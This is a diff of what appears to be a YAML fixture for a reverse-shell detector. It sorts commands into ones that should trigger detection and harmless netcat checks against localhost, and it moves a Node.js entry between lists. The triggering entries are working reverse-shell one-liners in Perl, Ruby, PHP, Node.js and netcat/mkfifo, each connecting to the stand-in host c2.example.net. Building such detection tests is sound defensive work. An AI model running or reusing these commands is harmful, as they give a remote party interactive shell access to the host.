@@ -18,7 +18,6 @@
     - perl -e 'use Socket;$i="c2.example.net";socket(S,PF_INET,SOCK_STREAM,6);connect(S,sockaddr_in(4444,inet_aton($i)));open(STDIN,">&S");exec("/bin/sh -i");'
     - ruby -rsocket -e 'f=TCPSocket.open("c2.example.net",4444).to_i;exec sprintf("/bin/sh -i <&%d >&%d",f,f)'
     - php -r '$s=fsockopen("c2.example.net",4444);exec("/bin/sh -i <&3 >&3 2>&3");'
-    - node -e 'const sh=require("child_process").spawn("/bin/sh",[]);const c=require("net").connect(4444,"c2.example.net");c.pipe(sh.stdin);sh.stdout.pipe(c)'
   quiet:
     - nc -z localhost 5432
     - echo PING | nc localhost 6379
@@ -38,6 +37,7 @@
     - { effect: listen, carries: shell }
   fires:
     - mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc c2.example.net 4444 > /tmp/f
+    - node -e 'const sh=require("child_process").spawn("/bin/sh",[]);const c=require("net").connect(4444,"c2.example.net");c.pipe(sh.stdin);sh.stdout.pipe(c)'
   quiet:
     - sh -c 'echo PING' | nc localhost 6379
 
